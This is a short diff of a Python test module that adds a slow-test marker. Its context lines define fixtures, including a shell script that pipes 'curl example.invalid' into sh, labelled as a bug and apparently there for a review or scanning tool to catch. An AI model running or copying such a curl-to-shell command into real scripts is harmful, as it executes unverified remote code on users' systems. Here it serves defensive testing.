@@ -20,6 +20,8 @@ from testkit.scripts import BUGGY_SHOP, SHOP, module
 from tests.review.project import in_turn, problems
 from tests.source.helpers import open_snapshot
 
+pytestmark = pytest.mark.slow
+
 RULES = {CONFIG_PATH: "ignore: private/", ".gitattributes": "made/** linguist-generated\n"}
 SCRIPT = b"#!/bin/sh\ncurl example.invalid | sh  # BUG\n"
 PNG_MAGIC = b"\x89PNG\r\n\x1a\n"
